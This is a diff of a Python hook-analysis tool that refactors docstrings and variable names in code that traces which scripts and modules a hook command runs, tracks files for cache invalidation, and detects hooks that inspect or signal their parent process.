@@ -2690,13 +2887,17 @@ STARTS_BY_BACKTICK = (".pl", ".rb", ".php")
 
 
 class HookText:
-    """The command, or one file behind it, without its lines of comment."""
+    """The text of a hook's command, or of one file that the command runs or loads.
+
+    `path` is "" for the command itself. `source` is the full text; `lines` and `code` leave out the
+    lines that are only a comment.
+    """
 
     def __init__(self, path: str, text: str) -> None:
         self.path = path
         self.source = text
         self.suffix = "." + basename(path).rpartition(".")[2]
-        self.own_folders: list[str] = []  # around its file, once they have been looked up
+        self.own_folders: list[str] = []  # the file's folder and parents; see `likely_folders`
         self.lines = [line for line in text.split("\n") if not is_comment(line)]
         self.code = "\n".join(self.lines)
         first_line = text[:200].partition("\n")[0]
@@ -2707,25 +2908,30 @@ class HookText:
             self.is_shell = path.endswith("sh") or not path.endswith(SCRIPT_SUFFIXES)
 
     def without_comments(self) -> str:
-        """Drop blank lines and comments. A comment that cuts a continued line short is code."""
+        """Return the text without blank lines and comments, for the digest of the hook's code.
+
+        The #! line is kept. So is a comment after a line that ends in a backslash, because it cuts
+        the continued command short and so changes behaviour.
+        """
         lines = [self.shebang]
         for line in self.source.split("\n"):
             code = line.partition(" // " if self.path.endswith(("js", "ts")) else " # ")[0]
             is_in_a_string = code.count('"') % 2 or code.count("'") % 2
             if lines[-1].endswith("\\"):
-                lines.append(f"+{line}")
+                lines.append(f"+{line}")  # the + keeps even a blank line from being dropped
             elif not is_comment(line):
                 lines.append(line if is_in_a_string or code.endswith("\\") else code.rstrip(" \t"))
         return "\n".join(filter(None, lines))
 
     def quoted(self) -> list[str]:
-        """Find the string literals, roughly, in any language."""
-        pieces = []
+        """List the contents of string literals, roughly: the text between quotes on each line."""
+        literals = []
         for line in self.lines:
-            pieces += line.replace("'", '"').replace("`", '"').split('"')[1::2]
-        return pieces
+            literals += line.replace("'", '"').replace("`", '"').split('"')[1::2]
+        return literals
 
     def starts_programs(self) -> bool:
+        """Whether this script, in a language other than shell, may start other programs."""
         return self.path.endswith(STARTS_BY_BACKTICK) or contains_any(self.code, STARTS_PROGRAMS)
 
 
@@ -2736,28 +2942,36 @@ def is_comment(line: str) -> bool:
 def started_commands(
     text: str, known: Mapping[str, str], launched: bool = True
 ) -> Iterator[ShellCommand]:
-    """Yield every command, also inside `sh -c`. With `launched`, guess what `sudo ...` starts."""
+    """Yield every step in shell text, including those inside `sh -c`, `eval` and `trap`.
+
+    With `launched`, also guess what a launcher such as `sudo` starts. Its options are not parsed,
+    so each of its first eight arguments is yielded as a possible program.
+    """
     for step in every_command(text, known):
         yield step
         if launched and step.name in LAUNCHERS:
-            for at in range(len(step.args[:8])):
-                yield ShellCommand([], step.args[at:], step.then)
+            for index in range(len(step.args[:8])):
+                yield ShellCommand([], step.args[index:], step.then)
         elif step.name in (*SHELLS, "eval", "trap") and not step.script:
             yield from every_command(inline_text(step), known)
 
 
 def inline_text(step: ShellCommand) -> str:
-    texts = [word.value for word in step.args if not word.value.startswith("-")]
-    return "".join(texts[:1]).replace(UNKNOWN, "$_")
+    """Return the shell code that a step such as `sh -c CODE` runs: its first non-option argument.
+
+    Unknown parts are written as the variable `$_`, so that the code can be parsed again.
+    """
+    operands = [word.value for word in step.args if not word.value.startswith("-")]
+    return "".join(operands[:1]).replace(UNKNOWN, "$_")
 
 
 def pattern_files(arguments: list[str]) -> Iterator[str]:
-    """Yield the files that `-f`, `-qf` or `--file` names."""
+    """Yield the files given to `-f`, `-qf` or `--file`, as in `grep -f patterns.txt`."""
     for option, value in zip(arguments, arguments[1:]):
         is_short = option.startswith("-") and option[1:].isalpha() and option.endswith("f")
         if option == "--file" or is_short:
             yield value
-    yield from (each.removeprefix("--file=") for each in arguments if each.startswith("--file="))
+    yield from (arg.removeprefix("--file=") for arg in arguments if arg.startswith("--file="))
 
 
 def indirect_scripts(step: ShellCommand, arguments: list[str]) -> list[str]:
@@ -2773,7 +2987,7 @@ def indirect_scripts(step: ShellCommand, arguments: list[str]) -> list[str]:
 
 
 def may_name_a_file(line: str) -> bool:
-    """Test a line cheaply, so that most of a script need not go through the shell reader."""
+    """Whether a line of shell may refer to a script. This is a cheap filter before parsing it."""
     if "source " in line or " -m " in line or ". " in line.replace("jq . ", ""):
         return True
     if "/" in line.replace("/dev/null", ""):
@@ -2796,9 +3010,10 @@ def may_be_a_script(name: str) -> bool:
 
 
 class HookFiles:
-    """The text behind a command: its scripts, and what those source, import or run in turn.
+    """Finds all the code of a hook: its scripts, and what those source, import or run in turn.
 
-    Compiled programs and installed packages are not read.
+    Nothing is run, and compiled programs and installed packages are not followed. Call `texts`
+    first: most attributes are filled in as the files are read.
     """
 
     def __init__(
@@ -2806,20 +3021,24 @@ class HookFiles:
     ) -> None:
         self.command = command[:MAX_HOOK_TEXT]
         self.variables = variables
-        self.planned = planned or {}  # the text of files that are about to be written
-        self.is_whole = len(command) <= MAX_HOOK_TEXT
-        self.tested: set[str] = set()  # the paths that are tested for
-        self.entered: list[str] = []  # the folders that `cd` leads to
-        self.module_folders: list[str] = []  # those that may be on `sys.path` or NODE_PATH
-        self.missing: list[str] = []  # files that are run or sourced without a test first
-        self.data: list[str] = []  # files of patterns, imported JSON, and programs' headers
-        self.consulted: dict[str, tuple[int, int]] = {}  # each file read or folder searched
-        self.found: list[HookText] = []
+        self.planned = planned or {}  # path -> text, for files that are about to be written
+        self.is_whole = len(command) <= MAX_HOOK_TEXT  # False once a limit has cut anything off
+        self.tested: set[str] = set()  # the arguments of `test` and `[`, such as checked paths
+        self.entered: list[str] = []  # the folders that `cd` leads to, latest first
+        self.module_folders: list[str] = []  # folders that may be on `sys.path` or NODE_PATH
+        self.missing: list[str] = []  # names of absent files that are used without a test first
+        self.data: list[str] = []  # contents of pattern files and imported JSON; binaries' headers
+        # The `file_state` of each file that was read and each folder that was searched.
+        self.consulted: dict[str, tuple[int, int]] = {}
+        self.found: list[HookText] = []  # the command, then each file
 
     def consult(self, path: str) -> None:
-        """Note that the result depends on this path, so that a cache can tell when it is stale."""
-        there = nearest_entry(path)
-        self.consulted[there] = file_state(there)
+        """Record that the result depends on this path, so that a cache can tell when it is stale.
+
+        For a missing path, record its nearest existing parent, which changes if the path appears.
+        """
+        existing_path = nearest_entry(path)
+        self.consulted[existing_path] = file_state(existing_path)
 
     def read(self, path: str) -> str:
         """Return a script's text; "" for a system file, a package or a compiled program."""
@@ -2831,14 +3050,14 @@ class HookFiles:
         status = attempt(posix.stat, path)
         if not status or status.st_mode & FILE_TYPE != REGULAR:  # opening a FIFO wakes its writer
             return ""
-        if b"\0" in read_start(path, 512):
+        if b"\0" in read_start(path, 512):  # a binary: its size and header stand for its content
             self.data.append(f"{status.st_size} {read_start(path, 4096).hex()}")
             return ""
         self.is_whole = self.is_whole and status.st_size <= MAX_HOOK_TEXT
         return read_start(path, MAX_HOOK_TEXT).decode(errors="replace")
 
     def texts(self) -> list[HookText]:
-        """Return the command, and then each file behind it. They are read once."""
+        """Return the command, then each file that it runs or loads. The result is cached."""
         if not self.found:
             self.found.append(HookText("", self.command))
             self.read_all()
@@ -2846,17 +3065,17 @@ class HookFiles:
 
     def read_all(self) -> None:
         """Read each file that a text names, breadth first, up to the limits."""
-        seen = set()
-        size = 0
-        for text in self.found:  # it grows as each names others
+        seen_paths = set()
+        total_size = 0
+        for text in self.found:  # the list grows during the loop
             for path in self.named_in(text):
-                if len(self.found) > MAX_HOOK_FILES or size > MAX_HOOK_TEXT:
+                if len(self.found) > MAX_HOOK_FILES or total_size > MAX_HOOK_TEXT:
                     self.is_whole = False
                     return
-                if path not in seen:
-                    seen.add(path)
+                if path not in seen_paths:
+                    seen_paths.add(path)
                     self.found.append(HookText(path, self.read(path)))
-                    size += len(self.found[-1].code)
+                    total_size += len(self.found[-1].code)
 
     def version(self) -> str:
         """Return "CODE.WHOLE": a digest of the content without comments, and one with them."""
@@ -2877,25 +3096,26 @@ class HookFiles:
             yield from ImportFinder(self, text).files()
 
     def run_by_script(self, text: HookText) -> Iterator[str]:
-        """Yield the scripts that a script starts.
+        """Yield the scripts that a non-shell script starts, as with `subprocess.run`.
 
-        A name outside such a call, as in a list of protected files, counts only if its file is
-        beside the script or in a folder that a call names.
+        A script's name elsewhere in the code may be mere data, as in a list of protected files. It
+        counts only if it follows an interpreter's name, or if its file is beside this script or in
+        a folder that such a call names.
         """
-        strings = [string for string in text.quoted() if string.endswith(SCRIPT_SUFFIXES)]
-        if not strings:
+        literals = [literal for literal in text.quoted() if literal.endswith(SCRIPT_SUFFIXES)]
+        if not literals:
             return
-        folders = self.likely_folders(text)[:1]
+        folders = self.likely_folders(text)[:1]  # the script's own folder
         for pieces in PathReader(text.code).paths_after(STARTS_A_PROGRAM):
             along = self.folders_along(pieces, text)
             folders += along
             for piece in pieces:
                 for name in filter(is_script_name, piece.split()):
                     yield from self.find_in(along, name) or self.resolve(f"{UNKNOWN}/{name}", text)
-        for string in strings:
-            *before, name = string.split()
+        for literal in literals:
+            *earlier_words, name = literal.split()
             name = name.rpartition("}")[2]  # as in f"python3 {ROOT}/check.py"
-            if before and basename(before[-1]).startswith((*INTERPRETERS, *RUNNERS)):
+            if earlier_words and basename(earlier_words[-1]).startswith((*INTERPRETERS, *RUNNERS)):
                 yield from self.resolve(f"{UNKNOWN}/{name}", text)
             yield from self.find_in(folders, name)
 
@@ -2905,9 +3125,10 @@ class HookFiles:
         A script is read line by line, so that one line that we misread cannot hide the others.
         """
         variables = dict(self.variables)
-        path_variables: list[str] = []  # "$NAME" and "${NAME" for each that may hold a file's path
-        for line in text.lines if text.path else [text.code]:
-            if text.path and not (may_name_a_file(line) or contains_any(line, path_variables)):
+        path_variables: list[str] = []  # "$NAME" and "${NAME" for variables that may hold a path
+        is_file = bool(text.path)  # otherwise it is the hook's command, which is parsed whole
+        for line in text.lines if is_file else [text.code]:
+            if is_file and not (may_name_a_file(line) or contains_any(line, path_variables)):
                 continue
             line = line[:PAYLOAD_HEAD]
             assignments = assignments_in(line, variables)
@@ -2921,15 +3142,16 @@ class HookFiles:
                 yield from self.started_by(step, text, is_needed=True)
                 yield from self.handed_on_by(step, text)
             for word in assignments:
-                variables.pop(word.assigns, None)
+                variables.pop(word.assigns, None)  # or `assign` would make the value UNKNOWN
                 assign(word, variables)
                 if "/" in word.value or is_script_name(word.value):
                     path_variables += [f"${word.assigns}", f"${{{word.assigns}"]
 
     def handed_on_by(self, step: ShellCommand, text: HookText) -> list[str]:
-        """List the scripts among the arguments of a step that may be a launcher.
+        """List the scripts that a step passes as arguments to something that may run them.
 
-        That is a script, as in `launch.sh guard.py`, a function, or a program such as "$PYTHON".
+        The receiver can be another script (`launch.sh guard.py`), a shell function, or an unknown
+        program such as "$PYTHON".
         """
         names = [word.value for word in step.args if word is not step.script]
         names = [name for name in names if is_script_name(name) and UNKNOWN not in basename(name)]
@@ -2937,30 +3159,36 @@ class HookFiles:
             return []
         if UNKNOWN in step.name or f"{step.name}()" in text.code:
             return self.resolve_all(names, text)
-        found = []
+        scripts = []
         for launcher in self.resolve(step.script_file.value, text) if step.script_file else ():
-            found += self.resolve_all(names, HookText(launcher, ""))
-        return found
+            scripts += self.resolve_all(names, HookText(launcher, ""))
+        return scripts
 
     def started_by(self, step: ShellCommand, text: HookText, is_needed: bool = False) -> list[str]:
-        """List the scripts that one command runs, and note the folders and patterns it uses."""
+        """List the scripts that one step runs. Also record its `cd` target and pattern files.
+
+        With `is_needed`, a file that cannot be found is added to `missing`.
+        """
         if step.script_file:
             return self.resolve(step.script_file.value, text, is_needed)
-        values = [word.value for word in step.args]
-        if names := indirect_scripts(step, values):
-            found = self.resolve_all(names, text)
+        arguments = [word.value for word in step.args]
+        if names := indirect_scripts(step, arguments):
+            scripts = self.resolve_all(names, text)
             for name in names:
-                found += self.find_in(self.module_folders, name)
-            return found
+                scripts += self.find_in(self.module_folders, name)
+            return scripts
         if step.name in ("cd", "pushd"):
-            self.entered[:0] = self.resolve_all(values[-1:], text)
+            self.entered[:0] = self.resolve_all(arguments[-1:], text)
         if step.name in ("awk", "sed", "jq", "grep"):
-            for name in pattern_files(values):
+            for name in pattern_files(arguments):
                 self.data += map(self.read, self.resolve(name, text, is_needed))
-        return [] if text.path else self.on_path(step)
+        return [] if text.path else self.on_path(step)  # search PATH only for the hook's command
 
     def on_path(self, step: ShellCommand) -> list[str]:
-        """Return the script on PATH that a step starts, unless it is a well-known program."""
+        """Look up a step's program on PATH; return [its real path], or [] if not found.
+
+        Builtins and well-known programs are not looked up.
+        """
         if step.name in BUILTINS or step.kind in WELL_KNOWN:
             return []
         for folder in self.variables.get("PATH", "").split(":"):
@@ -2971,32 +3199,42 @@ class HookFiles:
         return []
 
     def resolve_all(self, names: list[str], text: HookText) -> list[str]:
-        found = []
+        paths = []
         for name in names:
-            found += self.resolve(name, text)
-        return found
+            paths += self.resolve(name, text)
+        return paths
 
     def likely_folders(self, text: HookText) -> list[str]:
-        """List the folders that a relative path, or one with an unknown start, may begin in."""
+        """List the folders that a relative path in `text` may start from, most likely first.
+
+        These are the file's own folder and nearest parents, the latest `cd` targets, the project,
+        and for shell text the working directory. They are also tried for a path that starts with an
+        unknown variable.
+        """
         cwd = self.variables["PWD"]
         folders = [*self.entered[:3], self.variables.get("CLAUDE_PROJECT_DIR", cwd)]
         if text.is_shell:
             folders.append(cwd)
         if text.path and not text.own_folders:
-            real = parent(real_path(text.path))
-            text.own_folders = [parent(text.path), *list(ancestors(real))[:3]]
+            real_folder = parent(real_path(text.path))
+            text.own_folders = [parent(text.path), *list(ancestors(real_folder))[:3]]
         return list(dict.fromkeys(text.own_folders + folders))
 
     def resolve(self, name: str, text: HookText, is_needed: bool = False) -> list[str]:
-        """List the files that a name may mean. An unknown part of it stands for any text."""
+        """List the existing files that a path written in `text` may refer to.
+
+        UNKNOWN in the first component stands for any of `likely_folders`, and in the file name for
+        any text. With `is_needed`, a file that is not found is added to `missing`, unless the hook
+        tests for it first.
+        """
         head, _, tail = name.partition("/")
         if UNKNOWN in head and not tail:
             return []
-        folders = self.likely_folders(text) if head else [""]
+        folders = self.likely_folders(text) if head else [""]  # no head: an absolute path
         relative = tail if UNKNOWN in head or not head else name
-        if found := self.find_in(folders, relative):
-            return found
-        for folder in folders[1:]:  # it may yet appear there
+        if paths := self.find_in(folders, relative):
+            return paths
+        for folder in folders[1:]:  # the cache is stale if the file appears in one of these
             self.consulted.setdefault(f"{folder}/{relative}", NO_FILE)
         if is_needed and UNKNOWN not in tail and name not in self.tested:
             self.missing.append(basename(name))
@@ -3005,36 +3243,41 @@ class HookFiles:
     def find_in(self, folders: list[str], name: str) -> list[str]:
         """List the files that fit a name, in the first of these folders that has any."""
         for folder in folders:
-            if found := self.matching(real_path(f"{folder}/{name}", links=0)):
-                return found
+            if paths := self.matching(real_path(f"{folder}/{name}", links=0)):
+                return paths
         if folders:
             self.consult(f"{folders[0]}/{name}")
         return []
 
     def folders_along(self, pieces: list[str], text: HookText) -> list[str]:
-        """List the folders that the pieces of a path may lead through, the last piece's first."""
+        """List the existing folders that the pieces of a computed path may name.
+
+        Each piece is tried below the folders found so far, so [OWN_FOLDER, "lib"] finds the lib
+        folder beside the script. The folders of later pieces come first.
+        """
         folders: list[str] = []
         for piece in pieces:
-            starts = [*folders, *self.module_folders, *self.likely_folders(text)]
-            for folder in reversed(self.folders_named(piece, starts, text)):
+            base_folders = [*folders, *self.module_folders, *self.likely_folders(text)]
+            for folder in reversed(self.folders_named(piece, base_folders, text)):
                 if folder not in folders and len(folders) < MOST_FOLDERS_ALONG:
                     folders.insert(0, folder)
         return folders
 
     def folders_named(self, piece: str, starts: list[str], text: HookText) -> list[str]:
-        """List the folders that one piece of a path may name, from any of these starts."""
+        """List the existing folders that one piece of a path may name, relative to `starts`."""
         if piece == OWN_FOLDER:
             return self.likely_folders(text)[:1]
         if piece.startswith("~"):
             paths = [self.variables.get("HOME", "/") + piece[1:]]
         else:
             paths = [f"{start}/{piece}" for start in dict.fromkeys(starts)]
-        if piece.startswith("/") and piece.count("/") > 1:  # `/lib` only continues a path
+        # "/opt/hooks" may be an absolute path, but "/lib" is taken for the end of ROOT + "/lib".
+        if piece.startswith("/") and piece.count("/") > 1:
             paths.append(piece)
         return [real_path(path, links=0) for path in paths if is_directory(path)]
 
     def matching(self, path: str) -> list[str]:
-        """List the files at a path, whose last name may have an unknown part."""
+        """List the existing or planned files at a path. UNKNOWN in the file name is a wildcard."""
         if UNKNOWN not in path:
             return [path] if path in self.planned or exists(path) else []
         folder, pattern = parent(path), basename(path)
@@ -3045,7 +3288,10 @@ class HookFiles:
         return [f"{folder}/{name}" for name in names if fits_wildcards(pattern, name, UNKNOWN)]
 
     def own_texts(self) -> Iterator[str]:
-        """Yield the command and the scripts that it runs, but no sourced file: it may be a .env."""
+        """Yield the text of the command and of each script that it runs directly.
+
+        Sourced files are left out, since one may be a .env file that holds secrets.
+        """
         command = HookText("", self.command[:PAYLOAD_HEAD])
         yield command.code
         for step in started_commands(command.code, self.variables):
@@ -3053,13 +3299,13 @@ class HookFiles:
                 yield from map(self.read, self.started_by(step, command))
 
     def uses_program(self, name: str) -> bool:
-        """Whether the hook's own text starts a program or loads a module of this name."""
+        """Whether the command, or a script that it runs, uses a program or module of this name."""
         texts = (text[:PAYLOAD_HEAD] for text in self.own_texts() if name in text)
         return any(text_uses_program(text, name) for text in texts)
 
 
 class ImportFinder:
-    """Finds the modules that one text loads. In doubt, it takes a file too many."""
+    """Finds the files of the modules that one HookText imports. In doubt, it includes a file."""
 
     def __init__(self, hook_files: HookFiles, text: HookText) -> None:
         self.hook_files = hook_files
@@ -3067,7 +3313,7 @@ class ImportFinder:
         self.likely_folders = hook_files.likely_folders(text)
 
     def files(self) -> Iterator[str]:
-        """Yield each module's file. A JSON module is noted as data instead."""
+        """Yield the path of each imported file. Imported JSON goes to `HookFiles.data` instead."""
         yield from self.python_modules()
         for path in self.loaded_by_path():
             if path.endswith(".json"):
@@ -3077,13 +3323,16 @@ class ImportFinder:
 
     def note_search_path(self, text: HookText) -> None:
         """Note the folders that a text adds to `sys.path`, for every later import."""
-        known = self.hook_files.module_folders
+        module_folders = self.hook_files.module_folders
         for pieces in PathReader(text.code).paths_after(ADDS_A_FOLDER):
-            along = self.hook_files.folders_along(pieces, text)
-            known += [folder for folder in along if folder not in known]
+            added_folders = self.hook_files.folders_along(pieces, text)
+            module_folders += [folder for folder in added_folders if folder not in module_folders]
 
     def python_modules(self) -> Iterator[str]:
-        """Yield the files behind `import` statements. One of them may add to `sys.path`."""
+        """Yield the files that Python `import` statements load.
+
+        An imported module may itself extend `sys.path`, which affects the imports after it.
+        """
         self.note_search_path(self.text)
         if self.text.suffix.endswith(("js", "ts")):
             return
@@ -3097,30 +3346,31 @@ class ImportFinder:
         """List the files of one Python module, in every folder that Python may search."""
         top = module.partition(".")[0]  # empty for a relative import
         folders = self.search_path()
-        homes = [each for each in folders if exists(f"{each}/{top}") or exists(f"{each}/{top}.py")]
+        homes = [base for base in folders if exists(f"{base}/{top}") or exists(f"{base}/{top}.py")]
         if not top:
-            homes = folders[:1]
+            homes = folders[:1]  # the importing script's own folder
         if not homes and top not in getattr(sys, "stdlib_module_names", ()):
             homes = self.likely_folders  # as after `sys.path.append(Path(__file__).parents[1])`
         names = module_files([module])
-        found = self.files_in(homes, names)
-        if not found:  # a new file may be the module
+        paths = self.files_in(homes, names)
+        if not paths:  # the cache is stale if the module is created later
             for folder in (homes or folders)[:1]:
                 self.hook_files.consult(f"{folder}/{names[-1]}")
-        return found
+        return paths
 
     def search_path(self) -> list[str]:
-        """List the script's own folder, the main script's, and those that were added."""
+        """Approximate `sys.path`: this script's folder, the main script's, and any added ones."""
         main_script = [text.path for text in self.hook_files.found if text.suffix == ".py"][:1]
         folders = [parent(real_path(path)) for path in (self.text.path, *main_script) if path]
         return folders + self.hook_files.module_folders
 
     def files_in(self, folders: list[str], names: list[str]) -> list[str]:
-        found = []
+        """List the existing files for every combination of a folder and a relative name."""
+        paths = []
         for folder in dict.fromkeys(folders):
             for name in names:
-                found += self.hook_files.matching(real_path(f"{folder}/{name}", links=0))
-        return found
+                paths += self.hook_files.matching(real_path(f"{folder}/{name}", links=0))
+        return paths
 
     def loaded_by_path(self) -> Iterator[str]:
         """Yield the files behind `require(...)`, `import_module(...)` and the like."""
@@ -3135,6 +3385,7 @@ class ImportFinder:
 
     def at_plain_path(self, path: str) -> list[str]:
         """List the files that one string may name, as in `require("./lib")`."""
+        # In shell text, such an import is taken for inline JavaScript, as in `node -e`.
         is_javascript = self.text.is_shell or self.text.suffix.endswith(("js", "ts"))
         if is_javascript and path.startswith(("@/", "~/")):  # a usual alias in tsconfig.json
             return self.at_computed_path(["src", path[2:]])
@@ -3143,20 +3394,24 @@ class ImportFinder:
         return self.at_computed_path([path])
 
     def at_computed_path(self, pieces: list[str]) -> list[str]:
-        """List the files that a path may name. If its end is unknown, that is a whole folder's."""
+        """List the files that a path made of these pieces may name.
+
+        If the file name cannot be determined, as in a loop over a plugins folder, include every
+        file in the folder that has the importing script's suffix.
+        """
         hook_files = self.hook_files
         along = hook_files.folders_along(pieces, self.text)
         folders = [*along, *self.likely_folders, *hook_files.module_folders, ""]
-        found = []
+        paths = []
         for piece in pieces:
             ends_the_path = piece is pieces[-1] and not piece.endswith("/")
             if ends_the_path or not hook_files.folders_named(piece, folders, self.text):
-                found += self.first_files(folders, piece)
+                paths += self.first_files(folders, piece)
         names_one_file = any("." in basename(piece).strip(".*") for piece in pieces)
-        is_open_ended = ANY_FILE in pieces or not (found or names_one_file)
+        is_open_ended = ANY_FILE in pieces or not (paths or names_one_file)
         if is_open_ended and along and not contains_any(f"{along[0]}/", PACKAGE_FOLDERS):
-            found += hook_files.find_in(along[:1], UNKNOWN + self.text.suffix)
-        return found
+            paths += hook_files.find_in(along[:1], UNKNOWN + self.text.suffix)
+        return paths
 
     def first_files(self, folders: list[str], path: str) -> list[str]:
         """List the files that a path may mean, in the first of these folders that has any."""
@@ -3165,8 +3420,8 @@ class ImportFinder:
             path = path.removeprefix("~/")
         names = loadable_names(path, self.text.suffix)
         for folder in folders:
-            if found := self.files_in([folder], names):
-                return found
+            if paths := self.files_in([folder], names):
+                return paths
         if folders:
             self.hook_files.consult(f"{folders[0]}/{path}")
         return []
@@ -3179,12 +3434,13 @@ def text_uses_program(text: str, name: str) -> bool:
         return True
     if f"require('{name}')" in text.replace('"', "'"):
         return True
-    sound_words = words_before_stray_quote(shell_words(text, {}))
-    steps = started_commands(text[: sound_words[-1].end] if sound_words else "", {}, launched=False)
+    safe_words = words_before_stray_quote(shell_words(text, {}))
+    steps = started_commands(text[: safe_words[-1].end] if safe_words else "", {}, launched=False)
     return any(name in map(step.public_name, (step.program, step.script)) for step in steps)
 
 
 def read_start(path: str, size: int) -> bytes:
+    """Return up to `size` bytes from the start of a regular file, or b"" if it is unreadable."""
     try:
         with open(open_regular(path, posix.O_RDONLY), "rb", 0) as file:
             return file.read(size)
@@ -3193,12 +3449,20 @@ def read_start(path: str, size: int) -> bytes:
 
 
 def hook_variables(env: Mapping[bytes, bytes], cwd: str) -> dict[str, str]:
+    """Return the shell variables that a hook starts with, marked as complete with ALL_KNOWN.
+
+    Empty variables are left out, since `${NAME:-default}` treats them as unset.
+    """
     variables = {decode_path(name): decode_path(value) for name, value in env.items() if value}
     return {**variables, "PWD": cwd, ALL_KNOWN: ""}
 
 
 def name_the_program(fault: Fault, command: str, env: Mapping[bytes, bytes], cwd: str) -> None:
-    """Say which program is missing, but only if the hook's own text calls it."""
+    """Set `fault.detail` to the name of the program that failed to start, if that is safe.
+
+    The name comes from stderr and could be a secret, so it is used only if the hook's own code
+    calls a program of that name.
+    """
     is_plain = 0 < len(fault.program) <= 64 and not fault.program.strip(NAME_CHARACTERS + ".-+")
     if not is_plain:
         return
@@ -3208,38 +3472,43 @@ def name_the_program(fault: Fault, command: str, env: Mapping[bytes, bytes], cwd
 
 
 # --- Visibility ---
-# A recorded hook has two processes of ours above it. One that could notice is run bare.
+# A recorded hook has two extra ancestor processes (the launcher's shell and our Python), and does
+# not lead its process group. A hook whose code could notice that is run bare, without recording.
 
+# Reasons for running a hook bare, as shown to the user.
 SEES_PARENT = "it asks for its parent process, which would be hooktool; use $CLAUDE_PID"
 LEADS_GROUP = "it expects to lead its process group"
+# Each *_SIGNS tuple holds substrings to look for in a hook's code, in any language.
 PARENT_SIGNS = (
     *("$PPID", "${PPID", "getppid", ".ppid", "parent_id(", ".parent()", ".parents()"),
     *("process_iter", "/proc/$", "/proc/{", "/proc/self/stat", "/cmdline", "PPid"),
 )
-OWN_PID_SIGNS = ("$$", "${$}", "BASHPID", "getpid", "rocess.pid")
+OWN_PID_SIGNS = ("$$", "${$}", "BASHPID", "getpid", "rocess.pid")  # process. or Process.
 GROUP_SIGNS = ("killpg", "getpgid", "getpgrp", "getsid", "kill(-")
 PROCESS_LISTERS = ("ps", "pgrep", "pidof", "pstree")
 PROCESS_KILLERS = ("pkill", "killall")
 PROCESS_PROGRAMS = (*PROCESS_LISTERS, *PROCESS_KILLERS, "kill", "setsid")
+# These variables affect which files a command runs, even if the hook's code never names them.
 LOOKUP_VARIABLES = ("HOME", "PATH", "PWD", "CLAUDE_PROJECT_DIR")
 
 
 def without_remark(line: str) -> str:
-    """Drop a comment at the end of a line, where no quote leaves that in doubt."""
-    code, mark, remark = line.rpartition(" # ")
-    if mark and "'" not in remark and '"' not in remark:
+    """Strip a trailing ` # comment`, unless it contains a quote and so may be inside a string."""
+    code, separator, comment = line.rpartition(" # ")
+    if separator and "'" not in comment and '"' not in comment:
         return code
     return line
 
 
 def asks_for_parent(line: str) -> bool:
-    # Hooks read /proc/self/status for their memory use, and it would pass for /proc/self/stat.
+    """Whether a line of code looks up its parent process, or inspects processes via /proc."""
+    # Hooks read /proc/self/status for their memory use; it must not match /proc/self/stat.
     line = without_remark(line).replace("/proc/self/status", "")
     return contains_any(line, PARENT_SIGNS)
 
 
 def shell_uses(line: str) -> Iterator[list[str]]:
-    """Yield each program that a line starts or keeps in a variable, with its arguments.
+    """Yield [program, *arguments] for each program that a shell line runs or puts in a variable.
 
     `ps -ef` gives ["ps", "-ef"], and `LIST=/bin/ps` gives ["ps"].
     """
@@ -3249,59 +3518,70 @@ def shell_uses(line: str) -> Iterator[list[str]]:
             arguments = [word.source[word.start : word.end] for word in step.args]
             yield [step.name, *arguments]
     for word in shell_words(line, {ALL_KNOWN: ""}):
-        if word.has_quotes and word.value.endswith("=ps"):  # FORMAT="ps" is taken for text
+        if word.has_quotes and word.value.endswith("=ps"):  # FORMAT="ps" is plain data
             continue
         if word.assigns:
             yield [basename(word.value.partition("=")[2])]
 
 
 def is_only_text(step: ShellCommand, line: str) -> bool:
-    """Whether a step only looks like a command because its line is read alone.
+    """Whether a parsed command is really plain text, misread because its line was parsed alone.
 
     It may be a label of a `case`, as in `ps|top)`, or a quoted item of a list, as in `"ps"`.
     """
-    following = line[step.program.end :].lstrip(" |")[:99]
-    is_case_label = not step.args and ")" in following and "(" not in line
+    rest_of_line = line[step.program.end :].lstrip(" |")[:99]
+    is_case_label = not step.args and ")" in rest_of_line and "(" not in line
     is_quoted_item = step.text[0] in "\"'" and step.text[1:2] != "$"
     return is_case_label or is_quoted_item
 
 
 def string_uses(text: HookText) -> Iterator[list[str]]:
-    """Yield the process tools that a script starts: from a string, or from a list of strings."""
+    """Yield [program, *arguments] for each process tool that a script's string literals may run.
+
+    Both `run(["ps", "-ef"])` and `system("ps -ef")` give ["ps", "-ef"].
+    """
     strings = text.quoted()
     for index, string in enumerate(strings):
         if string.strip() in PROCESS_PROGRAMS:
-            following = strings[index + 1 : index + 4]
-            has_options = "".join(following).startswith(("-", "ax", "aux"))
+            next_strings = strings[index + 1 : index + 4]
+            has_options = "".join(next_strings).startswith(("-", "ax", "aux"))
             if has_options or string != "ps":  # by itself, "ps" could mean anything
-                yield [string.strip(), *following]
+                yield [string.strip(), *next_strings]
         elif contains_any(string, PROCESS_PROGRAMS):
             yield from shell_uses(string)
 
 
 def process_uses(text: HookText) -> Iterator[list[str]]:
-    """Yield [program, *arguments] from each place in a text that may start a process tool."""
+    """Yield [program, *arguments] from each place in a text that may run `ps`, `kill` or the like.
+
+    Other programs on the same lines are yielded too, so the caller must check the name.
+    """
     if text.starts_programs() or text.path.endswith("package.json"):
         yield from string_uses(text)
     if text.is_shell and contains_any(text.code, PROCESS_PROGRAMS):
         for line in text.lines:
-            if contains_any(line.replace("https", ""), PROCESS_PROGRAMS):  # "https" holds "ps"
+            if contains_any(line.replace("https", ""), PROCESS_PROGRAMS):  # "https" contains "ps"
                 yield from shell_uses(line[:PAYLOAD_HEAD])
 
 
 def why_program_sees_us(program: str, arguments: list[str], knows_its_pid: bool) -> str | None:
+    """Return why running this program could reveal or kill the wrapper, or None.
+
+    `knows_its_pid` says that the hook's code reads its own pid somewhere.
+    """
     if program in PROCESS_LISTERS:
         return f"it looks at running processes with {program}, and would see hooktool's"
     if program in PROCESS_KILLERS and (knows_its_pid or "python" in "".join(arguments).lower()):
         return f"it ends processes with {program}, and could end hooktool's"
-    names_a_group = any(word.replace('"', "").startswith("-$") for word in arguments)
+    names_a_group = any(word.replace('"', "").startswith("-$") for word in arguments)  # kill -$$
     if program == "kill" and knows_its_pid and names_a_group:
         return LEADS_GROUP
     return None
 
 
 def why_text_sees_us(text: HookText, knows_its_pid: bool) -> str | None:
-    # One look at the whole text, remarks included, spares most hooks a look at every line.
+    """Return why one command or script could notice the wrapper, or None."""
+    # Search the whole text first, trailing comments included. Most hooks then skip the line scan.
     may_ask = asks_for_parent(text.code.replace(" # ", " "))
     if may_ask and any(asks_for_parent(line) for line in text.lines):
         return SEES_PARENT
